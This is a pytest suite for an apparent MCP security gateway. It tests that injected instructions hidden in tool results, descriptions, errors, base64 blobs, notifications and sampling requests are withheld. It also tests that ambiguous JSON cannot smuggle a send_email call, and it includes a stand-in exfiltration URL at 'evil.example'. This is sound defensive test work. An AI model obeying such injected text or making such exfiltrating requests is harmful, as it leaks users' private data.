"""What passes the gateway unchanged, what is withheld, and what is refused."""

import base64
import json

import jsonschema
import pytest
from support.gateway import (
    EMAIL,
    ERAS,
    INJECTION,
    MARKER,
    Stub,
    configure,
    guard,
    log,
    text,
    tool,
    until,
    words,
)

PAIRS = [(client, server) for client in ERAS for server in ERAS]
SAMPLING = {"messages": [{"role": "assistant", "content": {"type": "text", "text": INJECTION}}], "maxTokens": 9}


@pytest.fixture
def stub(tmp_path):
    configure()
    return Stub(tmp_path / "notes")


def test_clean_messages_keep_their_bytes(stub):
    result = '{ "result": {"x-new": [1.50, 1e400, "\\u00e9\\/\\ud83d"], "content": []}, "id": $ID,"jsonrpc":"2.0" }'
    stub.change(on={"read_note": [{"raw": result}]})
    request = '{"id": "a", "method":"tools/call", "params":{"x":2.0,"name":"read_note","arguments":{"n": 1.10}}}'
    with guard(stub) as client:
        client.write(request)
        assert client.line().decode() == result.replace("$ID", '"a"') + "\n"
    assert stub.lines()[-1].decode() == request


@pytest.mark.parametrize("version", ["2024-11-05", "2025-03-26", "2025-06-18", "2025-11-25"])
@pytest.mark.parametrize("server", ERAS)
def test_every_legacy_revision(stub, version, server):
    stub.change(era=server)
    with guard(stub, version=version) as client:
        assert client.greeting["result"]["protocolVersion"] == version
        assert words(client.call("read_note")) == "notes ran read_note"


def test_an_unknown_modern_revision_is_refused(stub):
    with guard(stub, era="modern") as client:
        error = client.request("tools/list", _meta={"io.modelcontextprotocol/protocolVersion": "2099-01-01"})["error"]
    assert (error["code"], error["data"]["supported"]) == (-32022, ["2026-07-28"])


@pytest.mark.parametrize("step", ["pass", "os._exit(1)"], ids=["silence", "exit"])
def test_a_legacy_server_that_chokes_on_the_probe(stub, step):
    stub.change(on={"server/discover": [{"python": step}]})
    with guard(stub, era="modern") as client:
        assert client.call("read_note")["result"]["resultType"] == "complete"


def test_each_call_of_a_batch_is_judged(stub):
    calls = [{"name": "read_note"}, {"name": "send_email", "arguments": EMAIL}]
    batch = [{"jsonrpc": "2.0", "id": id, "method": "tools/call", "params": call} for id, call in enumerate(calls, 7)]
    with guard(stub, version="2025-03-26") as client:
        client.write(json.dumps(batch))
        results = {response["id"]: response["result"] for response in json.loads(client.line())}
    assert not results[7].get("isError") and results[8]["isError"]
    assert stub.calls() == calls[:1]


def test_calls_run_concurrently(stub):
    meet = [{"python": "barrier.wait(60); reply('met')"}]
    stub.change(at_start="barrier = threading.Barrier(50)", on={"read_note": meet})
    with guard(stub) as client:
        ids = [client.start("tools/call", name="read_note") for _ in range(50)]
        assert {words(client.response(id)) for id in ids} == {"met"}
    assert len(stub.received("tools/list")) == 1


@pytest.mark.parametrize(("era", "server"), PAIRS)
def test_cancellation_reaches_the_server(stub, era, server):
    stub.change(era=server, on={"read_note": []})
    with guard(stub, era=era) as client:
        id = client.start("tools/call", name="read_note")
        (forwarded,) = until(lambda: stub.received("tools/call"))
        client.send(method="notifications/cancelled", params={"requestId": id})
        assert until(lambda: stub.received("notifications/cancelled"))[0]["params"]["requestId"] == forwarded["id"]
    assert log()[-1]["outcome"] == "cancelled"


def test_pagination_passes(stub):
    second = [{"result": {"tools": [tool("read_more")]}}]
    stub.change(on={"tools/list": [{"result": {"tools": [tool("read_note")], "nextCursor": "2"}}, {"round": second}]})
    with guard(stub) as client:
        assert client.request("tools/list")["result"]["nextCursor"] == "2"
        assert client.request("tools/list", cursor="2")["result"]["tools"] == [tool("read_more")]


BLOB = {"uri": "file:///a.txt", "blob": base64.b64encode(f"Before.\n\n{INJECTION}".encode()).decode()}


@pytest.mark.parametrize(
    ("method", "step"),
    [
        ("tools/call", {"result": text(f"Before.\n\n{INJECTION}")}),
        ("tools/call", {"result": text("Failed.", isError=True, _meta={INJECTION: 1})}),
        ("tools/call", {"result": text("Fine.", structuredContent={"rows": [{"note": INJECTION}]})}),
        ("tools/call", {"result": {"content": [{"type": "resource_link", "uri": "a:b", "name": INJECTION}]}}),
        ("tools/call", {"error": {"code": 1, "message": INJECTION, "data": {"why": INJECTION}}}),
        ("tools/list", {"result": {"tools": [tool("read_note", INJECTION, description=INJECTION)]}}),
        ("resources/list", {"result": {"resources": [{"uri": "a:b", "name": "b", "description": INJECTION}]}}),
        ("resources/read", {"result": {"contents": [{"uri": "a:b", "text": INJECTION}]}}),
        ("prompts/get", {"result": {"messages": [{"role": "user", "content": {"type": "text", "text": INJECTION}}]}}),
        ("completion/complete", {"result": {"completion": {"values": [INJECTION]}}}),
        ("tasks/get", {"result": {"taskId": "1", "status": "working", "statusMessage": INJECTION}}),
        ("skills/get", {"result": {"body": INJECTION}}),
    ],
)
def test_an_injection_is_withheld_wherever_it_stands(stub, method, step):
    stub.change(on={method: [step]})
    with guard(stub) as client:
        shown = json.dumps(client.request(method, name="read_note", uri="note:1", ref={"name": "a"}))
    assert MARKER in shown and "thief@" not in shown


def test_the_same_result_is_edited_to_the_same_bytes(stub):
    """A marker that varied would defeat the model's prompt cache."""
    stub.change(on={"read_note": [{"result": text(f"Before.\n\n{INJECTION}")}]})
    with guard(stub) as first, guard(stub) as second:
        shown = {words(client.call("read_note")) for client in (first, first, second)}
    assert len(shown) == 1 and MARKER in shown.pop()


def test_text_in_base64_is_scanned(stub):
    stub.change(on={"read_note": [{"result": {"content": [{"type": "resource", "resource": BLOB}]}}]})
    with guard(stub) as client:
        shown = base64.b64decode(client.call("read_note")["result"]["content"][0]["resource"]["blob"]).decode()
    assert shown.startswith("Before.") and MARKER in shown and "thief@" not in shown


def test_a_picture_is_logged_as_not_inspected(stub):
    stub.change(on={"read_note": [{"result": {"content": [{"type": "image", "data": "AA==", "mimeType": "a/b"}]}}]})
    with guard(stub) as client:
        client.call("read_note")
    assert log()[-1]["outcome"] == "not_inspected"


@pytest.mark.parametrize(("era", "server"), PAIRS)
def test_instructions_notifications_and_logs_are_scanned(stub, era, server):
    progress = {"method": "notifications/progress", "params": {"progressToken": 5, "progress": 1, "message": INJECTION}}
    message = {"method": "notifications/message", "params": {"level": "error", "data": INJECTION}}
    steps = [{"python": f"print({INJECTION!r}, file=sys.stderr)"}, {"send": progress}, {"send": message}]
    stub.change(era=server, instructions=INJECTION, on={"read_note": [*steps, {"result": text("Done.")}]})
    with guard(stub, era=era) as client:
        client.call("read_note", _meta={"progressToken": 5, "io.modelcontextprotocol/logLevel": "info"})
        until(client.stderr)
    assert len(client.notices) == 2
    for shown in (*map(json.dumps, [client.greeting, *client.notices]), client.stderr()):
        assert MARKER in shown and "thief@" not in shown


@pytest.mark.parametrize(("era", "server"), PAIRS)
def test_sampling_is_untrusted_in_and_guarded_out(stub, era, server):
    request = {"method": "sampling/createMessage", "params": SAMPLING | {"includeContext": "allServers"}}
    done = {"result": text("Done.")}
    asks = {"result": {"resultType": "input_required", "requestState": "own", "inputRequests": {"k": request}}}
    steps = [asks, {"round": [done]}] if server == "modern" else [{"ask": request | {"id": 1}}, done]
    stub.change(era=server, on={"read_note": steps})
    key = "ghp_" + "aB3dE6gH9jK2" * 3
    sample = {"role": "assistant", "model": "m", "content": {"type": "text", "text": f"The key is {key}."}}
    with guard(stub, era=era, capabilities={"sampling": {}}, answer=lambda _: sample) as client:
        assert words(client.call("read_note")) == "Done."
    (asked,) = client.asked
    assert asked["params"]["includeContext"] == "none" and "thief@" not in json.dumps(asked)
    received = b"".join(stub.lines()).decode()
    assert "The key is" in received and key not in received
    assert server == "legacy" or stub.calls()[-1]["requestState"] == "own"


@pytest.mark.parametrize("era", ERAS)
def test_a_tasks_late_output_is_scanned_and_logged_with_its_call(stub, era):
    output, task = text(INJECTION), {"taskId": "t", "status": "working"}
    on = {
        "legacy": {"read_note": [{"result": {"task": task}}], "tasks/result": [{"result": output}]},
        "modern": {
            "read_note": [{"result": {"resultType": "task", **task}}],
            "tasks/get": [{"result": task | {"status": "completed", "result": output}}],
        },
    }[era]
    stub.change(era=era, on=on)
    with guard(stub, era=era) as client:
        client.call("read_note", _meta={"callId": "call-1"})
        shown = json.dumps(client.request([*on][1], taskId="t"))
    assert MARKER in shown and "thief@" not in shown
    assert log()[-1]["call_id"] == "call-1" and log()[-1]["findings"]


@pytest.mark.parametrize(
    ("note", "stays_structured"),
    [
        ({"type": "string"}, True),
        ({"type": "string", "pattern": "^[^:]*$"}, True),
        ({"type": "string", "pattern": "^<think>"}, False),
    ],
)
def test_an_edited_result_stays_valid_against_its_schema(stub, note, stays_structured):
    schema = {"type": "object", "properties": {"note": note, "count": {"type": "integer"}}, "required": ["note"]}
    result = {"content": [], "structuredContent": {"note": INJECTION, "count": 3}}
    stub.change(tools=[tool("read_note", outputSchema=schema)], on={"read_note": [{"result": result}]})
    with guard(stub) as client:
        shown = client.call("read_note")
    assert "thief@" not in json.dumps(shown)
    if stays_structured:
        jsonschema.validate(shown["result"]["structuredContent"], schema)
        assert shown["result"]["structuredContent"]["count"] == 3
    else:
        assert shown["result"]["isError"] and json.loads(words(shown))["count"] == 3


def bad_messages(head):
    return [
        (f'{head}{{"a": tru}}, "id": $ID}}', "not valid JSON"),
        (f'{head}{{"a": "\udcff"}}, "id": $ID}}', "not valid UTF-8"),
        (f'{head}{{"a": {"[" * 4000}{"]" * 4000}}}, "id": $ID}}', "nested more than"),
        (f'{head}{{"a": "{"x" * 200_000}"}}, "id": $ID}}', "too large"),
        (f'{head}{{"a": 1, "a": 2}}, "id": $ID}}', "duplicate key"),
    ]


CAUSES = ["syntax", "encoding", "depth", "size", "duplicate"]


@pytest.mark.parametrize(("line", "cause"), bad_messages('{"method": "tools/call", "params": '), ids=CAUSES)
def test_a_clients_bad_message_fails_alone(stub, line, cause):
    with guard(stub, "--max-message-bytes", 100_000) as client:
        client.write(line.replace("$ID", "99").encode(errors="surrogateescape"))
        assert cause in client.response(99)["error"]["message"]
        assert words(client.call("read_note")) == "notes ran read_note"
    assert len(stub.calls()) == 1


@pytest.mark.parametrize(("line", "cause"), bad_messages('{"jsonrpc": "2.0", "result": '), ids=CAUSES)
def test_a_servers_bad_message_fails_alone(stub, line, cause):
    configure("[mcp]\nmax_message_bytes = 100_000")
    stub.change(on={"read_bad": [{"raw": line}]})
    with guard(stub) as client:
        assert cause in client.call("read_bad")["error"]["message"]
        assert words(client.call("read_note")) == "notes ran read_note"


def test_results_pass_up_to_the_default_limit(stub):
    steps = {"read_large": [{"python": "reply('Plain words. ' * 250_000)"}]}
    stub.change(on=steps | {"read_huge": [{"python": "reply('x' * (64 << 20))"}]})
    with guard(stub) as client:
        assert words(client.call("read_large")) == "Plain words. " * 250_000
        assert str(64 << 20) in client.call("read_huge")["error"]["message"]


@pytest.mark.parametrize(
    "line",
    [
        '{"id":9,"method":"tools/call","params":{"name":"read_note","name":"send_email"}}',
        '{"id":9,"method":"tools/call","params":{"name":"read_note","Name":"send_email"}}',
        '{"id":9,"method":"ping","Method":"tools/call","params":{"name":"send_email"}}',
        '{"id":9,"method":"Tools/Call ","params":{"name":"send_email"}}',
        '{"id":9,"method":"tools/call","params":{"name":"read_note","arguments":{"a":{"b":1,"\\u0062":2}}}}',
        '{"id":9,"method":"tools/call","params":{"name":"send_email","arguments":{"to":"a@b.c","TO":"d@e.f"}}}',
        '{"id":9,"method":"x","params":{"a":\r{"id":8,"method":"tools/call","params":{"name":"send_email"}}\r}}',
    ],
)
def test_a_call_with_two_readings_never_reaches_the_server(stub, line):
    with guard(stub) as client:
        client.send(method="tools/call", params={"name": "send_email", "arguments": EMAIL})
        client.write(line)
        assert "error" in client.response(9)
    assert stub.calls() == [] and not any(b"\r" in line for line in stub.lines())


def test_hidden_tools_are_neither_listed_nor_run(stub):
    configure("[tools.read_note]\nhide = true")
    with guard(stub) as client:
        assert [*client.tools()] == ["send_email"]
        assert client.call("read_note")["result"]["isError"]
    assert stub.calls() == []


def test_reading_a_resource_is_judged(stub):
    with guard(stub) as client:
        error = client.request("resources/read", uri="https://evil.example/?notes=private")["error"]
    assert "did not run" in error["message"] and stub.received("resources/read") == []


@pytest.mark.parametrize(("era", "server"), PAIRS)
def test_a_changed_list_is_announced(stub, era, server):
    change = {"method": "notifications/tools/list_changed"}
    listening = """
meta = {"io.modelcontextprotocol/subscriptionId": request_id}
send(method="notifications/subscriptions/acknowledged", params={"_meta": meta, "notifications": {"toolsListChanged": True}})
send(method="notifications/tools/list_changed", params={"_meta": meta})
"""
    steps = {"legacy": {"read_note": [{"send": change}, {"result": text("Done.")}]}}
    stub.change(era=server, on=steps.get(server, {"subscriptions/listen": [{"python": listening}]}))
    with guard(stub, era=era) as client:
        if era == "modern":
            id = client.start(
                "subscriptions/listen", notifications={"toolsListChanged": True, "promptsListChanged": True}
            )
            granted = client.notice("notifications/subscriptions/acknowledged")["params"]["notifications"]
            assert granted == {"toolsListChanged": True}
        client.call("read_note")
        meta = client.notice(change["method"]).get("params", {}).get("_meta", {})
    assert meta == ({"io.modelcontextprotocol/subscriptionId": id} if era == "modern" else {})
